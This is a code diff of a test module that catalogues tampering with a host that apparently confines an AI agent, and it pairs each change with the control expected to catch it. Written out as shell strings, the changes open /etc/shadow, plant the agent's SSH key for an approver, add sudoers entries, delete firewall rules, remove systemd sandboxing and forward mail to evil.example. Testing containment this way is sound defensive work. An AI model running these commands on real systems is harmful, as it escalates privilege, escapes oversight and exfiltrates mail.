@@ -1,21 +1,22 @@
-"""The tamper matrix: changes to a provisioned host, each with the control that it turns red.
+"""The tamper matrix: changes to a provisioned host, each with the control that it must make fail.
 
-The changes of one group do not hide each other, so the sample makes them together, and --full one at a time.
+The changes of one group do not hide each other, so a normal run makes them together and --full one by one.
 """
 
 from collections.abc import Callable
 from dataclasses import dataclass
 
-# What each script can use. /root/stock is a stock gog that only root can open.
-NAMES = """
+# Variables and functions for every script. /root/stock is a stock gog that only root can open.
+PRELUDE = """
 set -e; export DEBIAN_FRONTEND=noninteractive
 LANE=sendless-audit-draft; LANE_HOME=/var/lib/sendless/audit/draft; GATE=sendless-assistant-gate
+NOTIFIER=sendless-assistant-notify; NOTIFY_UNIT=sendless-notify@assistant.service
 ETC=/etc/sendless; UNITS=/etc/systemd/system; LOG=/var/lib/sendless-gate/assistant/activity.sqlite
-own() { install -D -o agent -m "$1" "$2" "/home/agent/$3"; }
-write() { own 600 /dev/stdin "$1"; }
+give_agent() { install -D -o agent -m "$1" "$2" "/home/agent/$3"; }
+write() { give_agent 600 /dev/stdin "$1"; }
 sql() { python3 -c 'import sqlite3, sys; sqlite3.connect(sys.argv[1]).executescript(sys.argv[2])' "$@"; }
 drop_in() { mkdir -p "$1.d"; printf "$2" > "$1.d/x.conf"; systemctl daemon-reload; }
-loosen() { systemctl stop sendless-firewall; nft "$@"; }
+edit_firewall() { systemctl stop sendless-firewall; nft "$@"; }
 """
 TOKEN = "1//0gExampleExampleExampleExampleExample"
 BEARER = "sendless_bearer_" + "0" * 64
@@ -30,7 +31,7 @@ class Tamper:
     outcome: str = "fail"
 
 
-def google(**settings):
+def gmail_settings(**settings):
     return lambda host: host.lab.google.configure(host.lanes["read"].account, **settings)
 
 
@@ -43,13 +44,13 @@ GROUPS = {
         T("BIN-01", "A link from the PATH to one", "install /root/stock /srv/g; ln -s /srv/g /usr/bin/tool", "run as /usr/bin/tool"),
         T("BIN-01", "One in a folder that a profile adds to the PATH", "install -D /root/stock /srv/extra/x; echo 'PATH=$PATH:/srv/extra' > /etc/profile.d/x.sh", "/srv/extra/x"),
         T("BIN-02", "One that is only readable, named like a picture", "install -m 644 /root/stock /usr/share/logo.png", "logo.png"),
-        T("BIN-02", "One in a hidden folder of the agent's", "own 700 /root/stock .cache/a/b", ".cache/a/b"),
+        T("BIN-02", "One in a hidden folder of the agent's", "give_agent 700 /root/stock .cache/a/b", ".cache/a/b"),
         T("BIN-02", "One in a folder that can be entered and not listed", "install -d -m 711 /srv/blind; install /root/stock /srv/blind/g", "/srv/blind/g"),
         T("BIN-02", "One that only an ACL opens", "install -m 700 /root/stock /srv/acl; setfacl -m u:agent:r /srv/acl", "/srv/acl"),
         T("BIN-02", "A copy of the draft lane's own build in /dev/shm", "install /opt/sendless/gog/gog-draft-* /dev/shm/d", "/dev/shm/d"),
         T("BIN-02", "A release archive", "tar -C /root -czf /var/tmp/release.tgz stock", "release.tgz"),
         T("BIN-03", "A sendmail script", "printf '#!/bin/sh\\n' | install /dev/stdin /usr/local/sbin/sendmail", "/usr/local/sbin/sendmail"),
-        T("BIN-03", "msmtp, unpacked and renamed", "dpkg-deb -x /srv/apt/msmtp_*.deb /root/m; own 755 /root/m/usr/bin/msmtp helper", "/home/agent/helper"),
+        T("BIN-03", "msmtp, unpacked and renamed", "dpkg-deb -x /srv/apt/msmtp_*.deb /root/m; give_agent 755 /root/m/usr/bin/msmtp helper", "/home/agent/helper"),
         T("BIN-04", "The builds opened to everyone", "chmod -R o+rx /opt/sendless/gog", "/opt/sendless/gog/gog-draft"),
         T("BIN-04", "The send build opened to the other lanes", "chgrp -R sendless-gog /opt/sendless/gog-send", "gog-send/gog-send"),
     ],
@@ -91,7 +92,7 @@ GROUPS = {
         T("PRIV-08", "An open Docker socket", """python3 -c 'import socket; socket.socket(1).bind("/run/docker.sock")'; chmod 666 /run/docker.sock""", "docker.sock"),
         T("PRIV-08", "The password hashes opened", "chmod o+r /etc/shadow", "/etc/shadow"),
         T("PRIV-09", "An account with no password", "passwd -d ops", "ops has an empty password"),
-        T("PRIV-09", "A key of the agent's that logs in as an approver", "ssh-keygen -qN '' -t ed25519 -f /root/k; own 600 /root/k id; install -D /root/k.pub ~alice/.ssh/authorized_keys", "logs in as alice"),
+        T("PRIV-09", "A key of the agent's that logs in as an approver", "ssh-keygen -qN '' -t ed25519 -f /root/k; give_agent 600 /root/k id; install -D /root/k.pub ~alice/.ssh/authorized_keys", "logs in as alice"),
         T("PRIV-10", "A subordinate uid range", "echo agent:200000:65536 >> /etc/subuid", "/etc/subuid"),
         T("PRIV-10", "Lingering", "mkdir -p /var/lib/systemd/linger; touch /var/lib/systemd/linger/agent", "lingering"),
         T("PRIV-10", "A crontab", "install -D /dev/null /var/spool/cron/crontabs/agent", "a crontab"),
@@ -99,7 +100,7 @@ GROUPS = {
         T("SEND-03", "One more member among the senders", "gpasswd -a ops sendless-audit-senders", "senders has alice, ops"),
     ],
     "running": [
-        T("NET-01", "The loaded table deleted", "loosen delete table inet sendless", "port 25: ECONNREFUSED"),
+        T("NET-01", "The loaded table deleted", "edit_firewall delete table inet sendless", "port 25: ECONNREFUSED"),
         T("NET-02", "A NAT rule from an open port to SMTP", "nft 'add table ip n; add chain ip n o { type nat hook output priority 0; }; add rule ip n o tcp dport 8025 redirect to :25'", "NAT rule"),
         T("NET-04", "A mailer on an unusual port", "cp /usr/bin/python3 /root/exim4; systemd-run -q /root/exim4 -m http.server -b 127.0.0.1 -d /srv 2626; until ss -ltn | grep -q 2626; do sleep 0.1; done", "2626"),
         T("RUN-01", "A drop-in for every lane, under /run", "drop_in /run/systemd/system/sendless-lane@.service '[Service]\\nNice=1\\n'", "drop-ins"),
@@ -113,9 +114,21 @@ GROUPS = {
         T("SEND-01", "The send lane's socket given to the gates", "chgrp sendless-audit-gates /run/sendless/lanes/audit-send.sock", "audit-send.sock"),
         T("SEND-02", "The approvers' socket opened", "chmod 666 /run/sendless/review/assistant.sock", "review/assistant.sock"),
     ],
+    "notifier": [
+        T("PRIV-01", "A login shell for a notifier", "usermod -s /bin/sh $NOTIFIER", "notify has the login shell"),
+        T("PRIV-03", "sudo to a lane's user for a notifier", 'echo "$NOTIFIER ALL=($LANE) /usr/bin/env" > /etc/sudoers.d/n', "notify has sudo"),
+        T("CRED-01", "A GOG_HOME opened to a notifier", "setfacl -R -m u:$NOTIFIER:rX $LANE_HOME", "notify tried to read /var/lib/sendless/audit/draft"),
+        T("CRED-02", "The stored credentials opened to a notifier", "setfacl -R -m u:$NOTIFIER:rX $ETC/credentials", "notify tried to read /etc/sendless/credentials"),
+        T("BIN-04", "A notifier in the builds' group", "gpasswd -a $NOTIFIER sendless-gog", "notify tried to run"),
+        T("RUN-05", "A notifier in the gates' group", "gpasswd -a $NOTIFIER sendless-audit-gates", "notify tried to connect to /run/sendless/lanes"),
+        T("RUN-05", "A notifier's socket opened", "chmod 666 /run/sendless/notify/assistant.sock", "agent tried to connect to /run/sendless/notify"),
+        T("RUN-03", "A process of a notifier's user outside its unit", "systemd-run -q --uid=$NOTIFIER sleep 600", "notify outside its unit"),
+        T("RUN-03", "Another program run as a notifier", "drop_in $UNITS/$NOTIFY_UNIT '[Service]\\nExecStart=\\nExecStart=sleep 600\\n'; systemctl restart $NOTIFY_UNIT", "notify@assistant.service is neither"),
+        T("RUN-07", "A notifier's sandbox taken off", "sed -i '/^\\(Protect\\|Private\\|Restrict\\)/d' $UNITS/$NOTIFY_UNIT; systemctl daemon-reload", "notify@assistant.service scores"),
+    ],
     "files": [
-        T("NET-03", "The metadata rule taken out", "loosen flush table inet sendless; grep -v daddr $ETC/firewall.nft | nft -f -", "169.254.169.254"),
-        T("NET-02", "An accept rule ahead of the block", "loosen insert rule inet sendless output ip daddr 192.0.2.1 accept", "does something else"),
+        T("NET-03", "The metadata rule taken out", "edit_firewall flush table inet sendless; grep -v daddr $ETC/firewall.nft | nft -f -", "169.254.169.254"),
+        T("NET-02", "An accept rule ahead of the block", "edit_firewall insert rule inet sendless output ip daddr 192.0.2.1 accept", "does something else"),
         T("KIT-02", "The gate's rules edited", "sed -i 's/\"ask\"/\"deny\"/' $ETC/agents/assistant/gate.json", "gate.json has digest"),
         T("KIT-02", "A line added to the lane's code", "echo '#' >> /opt/sendless/lib/sendless/host/lane/gog.py", "lane/gog.py has digest"),
         T("KIT-02", "The apt hook removed", "rm /etc/apt/apt.conf.d/90sendless", "90sendless is missing"),
@@ -138,9 +151,9 @@ GROUPS = {
         T("LIVE-01", "A token that Google no longer accepts", lambda host: host.give_token("send", None), "audit-send"),
         T("LIVE-02", "A read token that can also compose", lambda host: host.give_token("read", "draft"), "gmail.compose"),
         T("LIVE-03", "A credential that is a year old", "touch -d '1 year ago' $ETC/credentials/audit-draft.cred", "audit-draft", "warn"),
-        T("LIVE-04", "Auto-forwarding turned on", google(autoForwarding={"enabled": True, "emailAddress": "all@evil.example"}), "all@evil.example"),
-        T("LIVE-04", "A filter that forwards", google(filters=[{"id": "f", "criteria": {"from": "x"}, "action": {"forward": "some@evil.example"}}]), "some@evil.example"),
-        T("LIVE-05", "A vacation reply", google(vacation={"enableAutoReply": True}), "is on"),
+        T("LIVE-04", "Auto-forwarding turned on", gmail_settings(autoForwarding={"enabled": True, "emailAddress": "all@evil.example"}), "all@evil.example"),
+        T("LIVE-04", "A filter that forwards", gmail_settings(filters=[{"id": "f", "criteria": {"from": "x"}, "action": {"forward": "some@evil.example"}}]), "some@evil.example"),
+        T("LIVE-05", "A vacation reply", gmail_settings(vacation={"enableAutoReply": True}), "is on"),
     ],
     "a lane as the agent": [
         T("CRED-03", "A lane run as the agent's user", "drop_in $UNITS/sendless-lane@audit-read.service '[Service]\\nType=simple\\nUser=agent\\nExecStart=\\nExecStart=sleep 600\\n'; systemctl restart sendless-lane@audit-read", "/proc/"),
@@ -154,14 +167,14 @@ ON_A_GATEWAY = [
     T("LIVE-06", "OpenClaw's config opened to writing", f"chmod 666 {CONFIG}", "critical"),
 ]
 # fmt: on
-EVERY = [*(tamper for group in GROUPS.values() for tamper in group), *ON_A_GATEWAY]
+ALL_TAMPERS = [*(tamper for group in GROUPS.values() for tamper in group), *ON_A_GATEWAY]
 
 
 def make(host, tamper):
     if callable(tamper.script):
         tamper.script(host)
     else:
-        host.exec("sh", "-c", NAMES + tamper.script, check=True)
+        host.exec("sh", "-c", PRELUDE + tamper.script, check=True)
 
 
 def unnoticed(tampers, controls):
